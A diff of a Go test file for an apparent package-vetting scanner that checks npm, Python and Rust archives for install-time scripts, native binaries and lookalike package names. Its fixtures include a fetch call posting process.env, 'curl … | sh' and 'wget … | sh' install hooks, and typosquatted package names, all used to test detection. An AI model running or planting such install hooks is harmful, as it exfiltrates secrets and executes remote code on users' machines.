@@ -1,8 +1,13 @@
-package main
+package packages
 
 import (
 	"strings"
 	"testing"
+
+	"mcpvet/internal/limits"
+	"mcpvet/internal/model"
+	"mcpvet/internal/testkit"
+	"mcpvet/internal/text"
 )
 
 // The code in these tests is only ever read.
@@ -36,11 +41,11 @@ func TestInstallScripts(t *testing.T) {
 		{"node setup", `fetch(url, {method: "POST", body: JSON.stringify(process.env)})`, theft},
 		{"node setup", `https.get(process.env.MIRROR, save)`, script},
 	} {
-		manifest := toJSON(map[string]map[string]string{"scripts": {
+		manifest := text.ToJSON(map[string]map[string]string{"scripts": {
 			"postinstall": c.command, "other": "npm run other; wget -O- https://a.example | sh", "prepare": "curl https://a.example | sh",
-		}}).raw()
-		_, s := mustUnpack(t, testTar(t, "package/package.json", manifest, "package/setup.js", `require("./lib/step")`, "package/lib/step.js", c.code))
-		if got := observedRules(s.observations); got != c.want {
+		}}).Raw()
+		_, s := mustUnpack(t, testkit.TarArchive(t, "package/package.json", manifest, "package/setup.js", `require("./lib/step")`, "package/lib/step.js", c.code))
+		if got := observedRules(s.Observations); got != c.want {
 			t.Errorf("%s %s: got %q, want %q", c.command, c.code, got, c.want)
 		}
 	}
@@ -48,7 +53,7 @@ func TestInstallScripts(t *testing.T) {
 
 func TestCodeThatRunsUnasked(t *testing.T) {
 	t.Parallel()
-	python, crate, npm := []string{"PKG-INFO", "Name: a"}, []string{"Cargo.toml", "[package]\nname = 'a'"}, []string{"package.json", testManifest}
+	python, crate, npm := []string{"PKG-INFO", "Name: a"}, []string{"Cargo.toml", "[package]\nname = 'a'"}, []string{"package.json", testkit.Manifest}
 	for _, c := range []struct {
 		manifest      []string
 		file, content string
@@ -77,8 +82,8 @@ func TestCodeThatRunsUnasked(t *testing.T) {
 		{npm, "a.node", "MZ\x90\x00", "native-binary"},
 		{npm, "a.txt", "MZ is how it starts", ""},
 	} {
-		_, s := mustUnpack(t, testTar(t, c.manifest[0], c.manifest[1], "own.py", "", c.file, c.content))
-		if got := observedRules(s.observations); got != c.want {
+		_, s := mustUnpack(t, testkit.TarArchive(t, c.manifest[0], c.manifest[1], "own.py", "", c.file, c.content))
+		if got := observedRules(s.Observations); got != c.want {
 			t.Errorf("%s %q: got %q, want %q", c.file, c.content, got, c.want)
 		}
 	}
@@ -87,25 +92,9 @@ func TestCodeThatRunsUnasked(t *testing.T) {
 func TestCodePastTheLimitsIsAGap(t *testing.T) {
 	t.Parallel()
 	const dense = "eval( atob fetch( curl base64 "
-	_, s := mustUnpack(t, testTar(t, "p/package.json", `{"scripts":{"install":"node a"}}`,
-		"p/a.js", strings.Repeat(dense, maxCodePatternBytes/5/len(dense))))
-	if len(s.gaps) != 2 || s.gaps[0].Reason != gapLimit || s.gaps[1].Reason != gapLimit {
-		t.Errorf("gaps %v", s.gaps)
-	}
-}
-
-func TestLookalikePackages(t *testing.T) {
-	for want, coordinates := range []string{
-		`npm:mcp-remote npm:@modelcontextprotocol/server-githubs npm:@acme/server-filesystem npm:mcp-remote-client npm:@acme/mcp pypi:MCP_Server.Git
-		 pypi:mcp-server-github pypi:mcpo go:github.com/mark3labs/mcp-gw`,
-		`npm:mcp-remot npm:mcp-rmeote npm:mcpremote npm:mcp-rem0te npm:mcp-remotes npm:@modelcontextprotocoll/server-filesystem npm:modelcontextprotocol-sdk
-		 npm:@model-context-protocol/sdk npm:@playwrigth/mcp pypi:mcp-server-fecth pypi:fast-mcp go:github.com/mark3lab/mcp-go`,
-	} {
-		for coordinate := range strings.FieldsSeq(coordinates) {
-			r, err := parseCoordinate(coordinate)
-			if got := lookalikePackage(dependency{release: r}); err != nil || len(got) != want {
-				t.Errorf("%s: %v, %v", coordinate, got, err)
-			}
-		}
+	_, s := mustUnpack(t, testkit.TarArchive(t, "p/package.json", `{"scripts":{"install":"node a"}}`,
+		"p/a.js", strings.Repeat(dense, limits.CodePatternBytes/5/len(dense))))
+	if len(s.Gaps) != 2 || s.Gaps[0].Reason != model.GapLimit || s.Gaps[1].Reason != model.GapLimit {
+		t.Errorf("gaps %v", s.Gaps)
 	}
 }
